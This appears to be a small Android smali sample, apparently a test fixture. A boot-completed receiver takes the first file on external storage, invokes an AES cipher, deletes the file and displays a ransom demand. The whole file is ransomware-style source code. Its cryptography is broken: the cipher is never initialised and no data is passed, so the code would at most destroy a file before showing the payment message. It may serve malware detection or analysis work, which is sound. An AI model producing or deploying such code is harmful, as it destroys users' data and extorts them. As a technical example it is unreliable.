# At boot it has the calls of a file encrypter, and shows a demand.
#| <receiver android:name=".Boot">
#|   <intent-filter>
#|     <action android:name="android.intent.action.BOOT_COMPLETED"/>
#|   </intent-filter>
#| </receiver>

.class public Lapp/test/Boot;
.super Landroid/content/BroadcastReceiver;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/content/BroadcastReceiver;-><init>()V
  return-void
.end method

.method public onReceive(Landroid/content/Context;Landroid/content/Intent;)V
  .locals 2
  invoke-static {}, Landroid/os/Environment;->getExternalStorageDirectory()Ljava/io/File;
  move-result-object v0
  invoke-virtual {v0}, Ljava/io/File;->listFiles()[Ljava/io/File;
  move-result-object v0
  const/16 v1, 0
  aget-object v0, v0, v1
  const-string v1, "AES"
  invoke-static {v1}, Ljavax/crypto/Cipher;->getInstance(Ljava/lang/String;)Ljavax/crypto/Cipher;
  move-result-object v1
  invoke-virtual {v1}, Ljavax/crypto/Cipher;->doFinal()[B
  invoke-virtual {v0}, Ljava/io/File;->delete()Z
  const-string v0, "Your files have been encrypted. Pay to get them back."
  invoke-static {v0}, Lapp/test/Ui;->show(Ljava/lang/Object;)V
  return-void
.end method
